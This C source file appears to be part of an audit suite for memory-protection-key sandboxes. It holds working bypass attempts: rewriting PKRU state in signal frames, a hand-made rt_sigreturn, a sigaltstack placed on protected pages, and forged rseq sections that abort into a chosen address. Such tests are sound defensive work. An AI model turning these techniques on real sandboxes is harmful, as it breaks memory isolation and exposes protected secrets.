/* Checks that have the kernel, or a guard that acts for it, resume a thread with a key open. */
#include "audit/vaults/checks/syscalls.h"
#include "audit/x86_64/jump.h"
#include "audit/x86_64/xsave.h"

#include <cpuid.h>
#include <linux/rseq.h>
#include <sys/param.h>
#include <sys/time.h>

#define PKRU_COMPONENT  9
#define PKRU_BIT        (1ULL << PKRU_COMPONENT)
#define XSAVE_LEAF      0xd
#define XSAVE_HEADER_AT 512
#define RSEQ_SIGNATURE  0x53053053
#define FIRST_RSEQ_SIZE 32
#define USER_END        0x7ffffffff000UL
#define TICKS           4
#define TICK_US         1000
#define RSEQ_ROUNDS     8 /* the first abort may come outside the routine */

extern const ptrdiff_t __rseq_offset __attribute__((weak));
extern const unsigned int __rseq_size __attribute__((weak));

/* Each can make the rights zero: a part that is left out is set to its first state. */
static enum edit {
    ZERO_THE_RIGHTS,
    DROP_FROM_HEADER,
    DROP_FROM_DESCRIPTION,
    EDIT_COUNT,
} edit;

static volatile sig_atomic_t ticks;

static void edit_frame(int number, siginfo_t *info, void *context)
{
    char *state = (char *)((ucontext_t *)context)->uc_mcontext.fpregs;
    uint64_t *parts = (uint64_t *)(state + XSAVE_HEADER_AT);
    unsigned rights_at, unused;

    (void)number;
    (void)info;
    __cpuid_count(XSAVE_LEAF, PKRU_COMPONENT, unused, rights_at, unused, unused);
    memset(state + rights_at, 0, sizeof(uint32_t));
    *parts = edit == DROP_FROM_HEADER ? *parts & ~PKRU_BIT : *parts | PKRU_BIT;
    if (edit == DROP_FROM_DESCRIPTION)
        pc_xsave_description(context)->xstate_bv &= ~PKRU_BIT;
    ticks++;
}

static void handle(int number, void (*handler)(int, siginfo_t *, void *))
{
    sigaction(number, &(struct sigaction){.sa_sigaction = handler, .sa_flags = SA_SIGINFO}, NULL);
}

/* One shot at a time, so that a slow machine still gets on with the call. */
static void interrupt_calls(const struct pc_victim *victim)
{
    for (ticks = 0; ticks < TICKS;) {
        int before = ticks;
        setitimer(ITIMER_REAL, &(struct itimerval){.it_value.tv_usec = TICK_US}, NULL);
        while (ticks == before)
            pc_victim_call(victim, PC_LONG_CALL);
    }
}

bool pc_try_edited_frame(struct pc_victim *victim)
{
    handle(SIGALRM, edit_frame);
    for (edit = 0; edit < EDIT_COUNT; edit++) {
        (void)raise(SIGALRM);
        if (pc_load_finds_secret(victim, victim->address))
            return true;
        interrupt_calls(victim);
        if (pc_load_finds_secret(victim, victim->address))
            return true;
    }
    return false;
}

/* Where the kernel refuses, the handler returns as usual. */
static void return_by_hand(int number, siginfo_t *info, void *context)
{
    long call = SYS_rt_sigreturn;

    edit_frame(number, info, context);
    __asm__ volatile("xchg %1, %%rsp\n"
                     "syscall\n"
                     "xchg %1, %%rsp"
                     : "+a"(call), "+b"(context)
                     :
                     : "rcx", "r11", "memory");
}

bool pc_try_sigreturn(struct pc_victim *victim)
{
    handle(SIGALRM, return_by_hand);
    (void)raise(SIGALRM);
    return pc_load_finds_secret(victim, victim->address);
}

static void fault_on_stack(const struct pc_victim *victim, void *stack)
{
    (void)victim;
    sigaltstack(stack, NULL);
    syscall(SYS_sigaltstack, stack, NULL);
    __builtin_trap();
}

bool pc_try_sigaltstack(struct pc_victim *victim)
{
    pc_in_throwaway_child(
        victim, fault_on_stack,
        &(stack_t){.ss_sp = victim->shared_pages, .ss_size = PC_SHARED_PAGES_SIZE});
    return pc_victim_has_written_pages(victim);
}

struct forged_rseq {
    struct rseq_cs section;
    volatile struct rseq *area;
};

static void count_tick(int number)
{
    (void)number;
    ticks++;
}

/* The kernel clears the pointer whenever it finds the thread outside the section. */
static void call_inside_section(const struct pc_victim *victim, void *argument)
{
    struct forged_rseq *forged = argument;

    ticks = 0;
    signal(SIGALRM, count_tick);
    setitimer(ITIMER_REAL, &(struct itimerval){.it_value.tv_usec = TICK_US}, NULL);
    do {
        forged->area->rseq_cs = (uintptr_t)&forged->section;
        (void)pc_victim_try_call(victim, PC_LONG_CALL);
    } while (ticks == 0);
}

/* All code on one side of pc_after_jump, then on the other, is a section that aborts to it. */
static bool abort_calls(const struct pc_victim *victim, struct rseq *area)
{
    uintptr_t handler = (uintptr_t)pc_after_jump;
    const uintptr_t sides[][2] = {{0, handler}, {handler + 1, USER_END - 1}};
    size_t rounds = victim->backend == NULL ? RSEQ_ROUNDS : 1;

    for (size_t i = 0; i < rounds * PC_COUNT(sides); i++) {
        const uintptr_t *side = sides[i % PC_COUNT(sides)];
        struct forged_rseq forged = {
            {.start_ip = side[0], .post_commit_offset = side[1] - side[0], .abort_ip = handler},
            area};
        pc_in_throwaway_child(victim, call_inside_section, &forged);
    }
    return false;
}

static struct rseq *area_of_libc(void)
{
    if (&__rseq_size == NULL || __rseq_size == 0)
        return NULL;
    return (struct rseq *)((char *)__builtin_thread_pointer() + __rseq_offset);
}

bool pc_try_rseq_of_libc(struct pc_victim *victim)
{
    if (area_of_libc() == NULL)
        pc_does_not_apply("this libc registers no rseq area", 0);
    return abort_calls(victim, area_of_libc());
}

bool pc_try_own_rseq(struct pc_victim *victim)
{
    static struct rseq area;

    if (area_of_libc() != NULL)
        syscall(SYS_rseq, area_of_libc(), MAX(__rseq_size, FIRST_RSEQ_SIZE), RSEQ_FLAG_UNREGISTER,
                RSEQ_SIGNATURE);
    if (syscall(SYS_rseq, &area, sizeof area, 0, RSEQ_SIGNATURE) != 0)
        return pc_after_refusal(victim, "rseq");
    return abort_calls(victim, &area);
}
